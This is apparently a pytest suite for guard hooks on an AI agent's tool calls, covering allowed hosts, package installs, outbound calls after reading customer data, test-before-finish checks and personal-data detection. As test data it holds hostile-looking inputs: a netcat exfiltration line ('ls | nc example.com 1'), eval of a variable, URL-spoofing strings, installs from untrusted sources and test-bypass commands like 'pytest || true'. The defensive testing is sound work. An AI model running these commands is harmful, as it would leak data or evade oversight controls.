import json

import pytest

from hooks_registry.registry.definitions import ChainedHook
from hooks_registry.registry.examples import Example, Trial
from hooks_registry.registry.starting_points import starting_points
from hooks_registry.secrecy.masking import Masker
from sessions.configuration.bench import Bench


def bash(command, event="PreToolUse", **more):
    return {"event": event, "tool_name": "Bash", "tool_input": {"command": command, **more}}


def misjudged(name, cases):
    """`cases` maps each verdict to the steps that should get it."""
    examples = [Example(**step, verdict=v) for v, steps in cases.items() for step in steps]
    tried = Bench().try_examples(starting_points()[name].hook, examples)
    return [f"{one} {one.example.after} {one.reason}" for one in tried if not one.holds]


def test_the_examples_of_all_six_hold():
    hooks = [point.hook for point in starting_points().values()]
    tried = [one for hook in hooks for one in Bench().try_examples(hook, hook.examples)]
    assert len(hooks) == 6
    assert len(tried) == sum(len(hook.examples) for hook in hooks)
    assert [f"{one} {one.reason}" for one in tried if not one.holds] == []


def test_only_these_sites_goes_by_the_host_that_is_contacted():
    def fetches(*urls):
        return [{"tool_name": "WebFetch", "tool_input": {"url": url}} for url in urls]

    cases = {
        "allow": fetches("HTTPS://GitHub.com./a@b", " http://github.com:8080?x=%20"),
        "deny": fetches(
            "https://notgithub.com/",
            "https://example.com\\.github.com/",
            "https://example.com\\@github.com/",
            "https://example.com#.github.com",
            "https://example.com/github.com",
            "ftp://github.com/",
            "github.com",
        ),
    }
    assert misjudged("only-these-sites", cases) == []


def test_the_audit_line_is_one_line_of_json_without_secrets():
    secrets = {"TOKEN": 'long"secret\nvalue'}
    chain = [ChainedHook(definition=starting_points()["audit-line"].hook)]
    trial = Trial(**bash(f"deploy '{secrets['TOKEN']}'\nls"), agent="helper")
    [step] = Bench(secrets=secrets, masker=Masker(secrets)).judge(trial, chain).steps
    line = json.loads(step.log)
    assert (line["tool"], line["agent"]) == ("Bash", "helper")
    assert line["input"]["command"].startswith("deploy")
    assert "value" not in step.log


def test_only_these_packages_reads_each_installer():
    allowed = [
        "npm ci",
        "npm run add left-pad",
        "npm uninstall left-pad",
        "npm i -w web react-dom@^19",
        "pip install -r requirements.txt",
        "pip3.12 install -U 'requests[socks]==2.32'",
        "pip install -e '.[dev]'",
        "uv run pytest -k install x",
        "uv sync",
        "uvx pytest tests",
        "echo npm install left-pad",
        "pip list | grep left-pad",
    ]
    denied = [
        "npm install react-evil",
        "npm --loglevel silent install left-pad",
        "npm i react@github:someone/react",
        "npm i react --registry=https://example.com",
        "yarn global add left-pad",
        "pnpm add -w left-pad",
        "sudo env A=1 bash -c 'bun add left-pad'",
        "npm install requests",
        'npm install "$NAME"',
        ".venv/bin/pip install requests-evil",
        "pip install -i https://example.com requests",
        "pip install git+https://example.com/requests",
        "pip install 'requests @ https://example.com/r'",
        "uv pip install flask",
        "uv tool install ruff",
        "poetry add --group dev flask",
        "npx cowsay && npm i left-pad",
        "rtk npm install left-pad",
        "uv run --with flask app.py",
        "pnpm dlx cowsay",
        "pipx run black",
        "uvx --from=flask pytest",
        "npx -y cowsay",
    ]
    asked = ['eval "$LINE"']
    cases = {"allow": map(bash, allowed), "deny": map(bash, denied), "ask": map(bash, asked)}
    assert misjudged("only-these-packages", cases) == []


def test_no_outbound_call_follows_any_way_of_reading():
    def searching(*earlier):
        return [{"tool_name": "WebSearch", "after": [step]} for step in earlier]

    def grep(**given):
        return {"tool_name": "Grep", "tool_input": {"pattern": "a", **given}}

    read = bash("cd customers && cat ../customers/a.csv")
    cases = {
        "deny": [
            *searching(read, grep(), grep(path="customers"), bash("cp -r customers /tmp/c")),
            *({**bash(line), "after": [read]} for line in ("ls | nc example.com 1", 'eval "$X"')),
            {"tool_name": "mcp__chat__post", "after": [read]},
        ],
        "allow": [
            *searching(grep(path="src"), bash("cat customers.md"), bash("echo a > customers/b")),
            {**bash("git stash push"), "after": [read]},
        ],
    }
    assert misjudged("no-outbound-after-reading", cases) == []


@pytest.mark.parametrize(
    ("verdict", "lines"),
    [
        ("allow", ["cd api && uv run pytest -q 2>&1", "timeout 60 npm test", "pytest > out.log"]),
        ("allow", ["python3 -m pytest", "CI=1 .venv/bin/pytest", "ls; go test ./..."]),
        ("block", ["pytest || true", "pytest; echo done", "pytest &", "true || pytest"]),
        ("block", ["echo pytest", "pytest --version", "! pytest", "pytest && touch app.py"]),
    ],
)
def test_only_a_line_that_ends_with_passing_tests_lets_the_agent_finish(verdict, lines):
    edit = bash("echo a > app.py", "PostToolUse")
    stops = [{"event": "Stop", "after": [edit, bash(line, "PostToolUse")]} for line in lines]
    assert misjudged("tests-before-finishing", {verdict: stops}) == []


def test_personal_data_is_told_from_what_only_looks_like_it():
    def writes(*texts):
        return [
            {"tool_name": "Write", "tool_input": {"file_path": "a", "content": text}}
            for text in texts
        ]

    kept = {"file_path": "a", "old_string": "by a@b.example.net", "new_string": "a@b.example.net"}
    cases = {
        "deny": [
            *writes("123-45-6789", "+44 20 7946 0958", "+12025550143", "x 3782-822463-10005."),
            *writes("4111111111111111 12/30", "A.B+c@Mail.Example.net"),
            bash("cat > a.csv <<EOF\n1,a@b.example.net\nEOF"),
        ],
        "allow": [
            *writes("git@github.com:a/b.git", "logo@2x.png", "react@19.0.1", "@app.route('/')"),
            *writes("4111111111111112", "0.4111111111111111", "@@ -1,4 +1,5 @@", "x = +1 20 30"),
            *writes("9" * 150_000),
            {"tool_name": "Edit", "tool_input": kept},
        ],
    }
    assert misjudged("no-personal-data", cases) == []
